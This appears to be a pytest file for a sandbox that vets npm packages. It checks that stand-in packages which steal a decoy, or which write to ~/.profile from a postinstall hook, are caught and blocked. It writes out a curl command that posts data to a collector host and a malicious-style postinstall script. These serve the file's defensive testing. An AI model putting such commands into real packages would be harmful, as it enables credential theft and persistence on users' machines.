"""The vet profile, on stand-ins for packages that misbehave."""
import json

import pytest

from stand_ins import COLLECTOR, DECOY, STEAL_JS, facts, npm_package, tarball


def test_a_stolen_decoy_is_reported_and_goes_nowhere(voidseal, internet, tmp_path):
    inside, voidseal.prefix = voidseal.prefix, []
    # The test network has no route out, so the images are built first.
    assert voidseal.shell("echo > /out/a", "--profile", "vet", timeout=1800).returncode == 0
    voidseal.prefix = inside

    package = npm_package(tmp_path / "stand-in.tgz", STEAL_JS)
    result = voidseal.run("--profile", "vet", "--in", package, "--out", "out", timeout=1200)
    assert result.returncode == 0, result.out + result.err
    assert facts(result.report) == ({DECOY}, {(COLLECTOR.replace(".", "[.]"), 80)})
    assert internet.queries() == [] and internet.events("request") == []
    assert "was imported" in result.out and "was run" in result.out
    summary = (tmp_path / "out/summary.txt").read_text()
    assert all(words in summary for words in ("node setup.js", "install: done", "absent"))

    granted = voidseal("--allow", COLLECTOR, "--", "curl", "-sd", "key", f"http://{COLLECTOR}/")
    assert COLLECTOR in internet.queries() and internet.events("request"), granted.err


@pytest.mark.campaign
def test_two_writes_stand_out_among_8000_files(voidseal, tmp_path):
    script = "echo '# more' >>~/.profile; echo >/tmp/dropped"
    files = {f"lib/{number}.js": "" for number in range(8000)}
    files["package.json"] = json.dumps({"name": "large", "scripts": {"postinstall": script}})
    result = voidseal("vet", tarball(tmp_path / "large.tgz", "package", files), "--set",
                      "fail-on=writes", timeout=1800)
    behaviour = voidseal.json("show", "last")["behaviour"]

    assert (result.returncode, behaviour["flags"]) == (3, ["writes"]), result.out + result.err
    assert "outside /work and /out: /home/sandbox/.profile, /tmp/dropped\n" in result.err
    assert sum(map(len, behaviour["files"].values())) < 20


def test_what_is_no_package_is_refused_before_any_download(voidseal):
    for operands, words in [(["left-pad"], "write npm:NAME"), (["npm:"], "not a package"),
                            (["npm:git+https://example.com/a"], "not a package"),
                            (["pypi:-r"], "not a package"),
                            (["npm:a", "--set", "fail-on=all"], "no finding")]:
        result = voidseal("vet", *operands)
        assert result.returncode == 125 and words in result.err, result.err
    assert voidseal.json("bundle", "list") == []
